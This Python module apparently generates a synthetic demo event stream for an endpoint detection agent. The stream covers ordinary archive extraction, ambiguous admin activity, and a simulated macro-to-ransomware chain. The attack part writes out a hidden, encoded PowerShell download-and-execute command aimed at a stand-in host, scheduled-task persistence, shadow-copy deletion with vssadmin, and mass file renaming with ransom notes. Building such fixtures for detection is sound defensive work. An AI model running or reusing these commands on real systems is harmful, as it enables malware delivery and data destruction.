"""The demo's scenario. It is SYNTHETIC: event records written for the purpose, with no real malware behind them."""

import base64
import time
from contextlib import closing
from pathlib import Path

import msgspec

from agent.config import Config, load_config
from agent.state import open_state
from agent.store.database import DATABASE_FILE
from agent.store.settings import AGENT
from feature_spec.errors import InputError
from feature_spec.event import Event, Kind

_AGENT_NAME = "vedette-demo"
_SYSTEM = "C:\\Windows\\System32\\"
_POWERSHELL = _SYSTEM + "WindowsPowerShell\\v1.0\\powershell.exe"
_FOLDERS = [
    "Contracts",
    "Invoices",
    "Payroll",
    "Photos",
    "Projects",
    "Reports",
    "Scans",
    "Taxes",
    "Travel",
    "Minutes",
    "Offers",
    "Archive",
]
_FILES = ("summary.docx", "figures.xlsx", "signed.pdf")


class _Scenario:
    def __init__(self) -> None:
        self.events: list[Event] = []
        self._clock = time.time() // 1 - 600

    def _tick(self, seconds: float) -> float:
        self._clock = round(self._clock + seconds, 3)
        return self._clock

    def desktop(self, host: str) -> Event:
        return Event("other", self._clock, host, "demo-desktop", 1200, "C:\\Windows\\explorer.exe")

    def start(self, parent: Event, image: str, arguments: str = "") -> Event:
        number = len(self.events)
        event = Event("process_start", self._tick(4), parent.host, f"demo-{number}", 2000 + 4 * number, image)
        event.command_line, event.user = f'"{image}" {arguments}'.strip(), "DEMO\\user"
        event.parent_uid, event.parent_pid, event.parent_image = parent.uid, parent.pid, parent.image
        self.events.append(event)
        return event

    def act(self, actor: Event, kind: Kind, target: str, detail: str = "") -> None:
        self.events.append(Event(kind, self._tick(0.05), actor.host, actor.uid, actor.pid, actor.image, target, detail))


def _ordinary_work(scenario: _Scenario) -> None:
    archiver = scenario.start(scenario.desktop("demo-design"), "C:\\Program Files\\7-Zip\\7zG.exe", "x projects.zip")
    for folder in _FOLDERS:
        for name in _FILES:
            scenario.act(archiver, "file_create", f"C:\\Users\\user\\Restored\\{folder}\\{folder} {name}")


def _attack(scenario: _Scenario) -> None:
    office = "C:\\Program Files\\Microsoft Office\\WINWORD.EXE"
    word = scenario.start(scenario.desktop("demo-finance"), office, "C:\\Users\\user\\Downloads\\invoice.docm")
    fetch = "iex (New-Object Net.WebClient).DownloadString('http://files.example/a')"
    shell = scenario.start(
        word, _POWERSHELL, f"-nop -w hidden -enc {base64.b64encode(fetch.encode('utf-16-le')).decode()}"
    )
    scenario.act(shell, "network_connect", "192.0.2.44", "80")
    dropped = "C:\\Users\\user\\AppData\\Local\\Temp\\update.exe"
    scenario.act(shell, "file_create", dropped)
    scenario.start(shell, _SYSTEM + "schtasks.exe", f"/create /tn Updater /tr {dropped} /sc once /st 09:00")
    scheduler = Event("other", 0, word.host, "demo-scheduler", 1100, _SYSTEM + "svchost.exe")
    locker = scenario.start(scheduler, dropped)
    scenario.start(locker, _SYSTEM + "vssadmin.exe", "delete shadows /all /quiet")
    for folder in _FOLDERS:
        for name in _FILES:
            path = f"C:\\Users\\user\\Documents\\{folder}\\{name}"
            scenario.act(locker, "file_write", path)
            scenario.act(locker, "file_rename", path, f"{path}.demolock")
        scenario.act(locker, "file_create", f"C:\\Users\\user\\Documents\\{folder}\\HOW_TO_RECOVER.txt")


def _doubtful_work(scenario: _Scenario) -> None:
    for host in ("demo-design", "demo-sales"):
        desktop = scenario.desktop(host)
        scenario.start(desktop, _SYSTEM + "schtasks.exe", "/create /tn Sync /tr D:\\tools\\sync.exe /sc hourly")
        scenario.start(desktop, _POWERSHELL, "-WindowStyle Hidden -File D:\\tools\\map-drives.ps1")
    vault = scenario.start(scenario.desktop("demo-sales"), "D:\\tools\\vault.exe", "lock Offers")
    for number in range(4):
        path = f"C:\\Users\\user\\Offers\\offer {number}.pdf"
        scenario.act(vault, "file_rename", path, f"{path}.vault")


def config_for(inbox: Path, state: Path) -> Config:
    """The demo's config. Made-up findings must never get into a state that holds real ones."""
    if (state / DATABASE_FILE).exists():
        with closing(open_state(state)) as database:
            if AGENT.load(database).name != _AGENT_NAME:
                raise InputError(f"{state} holds a state that is not the demo's; give a new folder")
    config = load_config(None, [inbox], state)
    config.name = _AGENT_NAME
    return config


def write_scenario(path: Path) -> None:
    """Ordinary work, doubtful work and one attack, as Vedette's own events."""
    scenario = _Scenario()
    for part in (_ordinary_work, _doubtful_work, _attack):
        part(scenario)
    path.write_bytes(msgspec.json.Encoder().encode_lines(scenario.events))
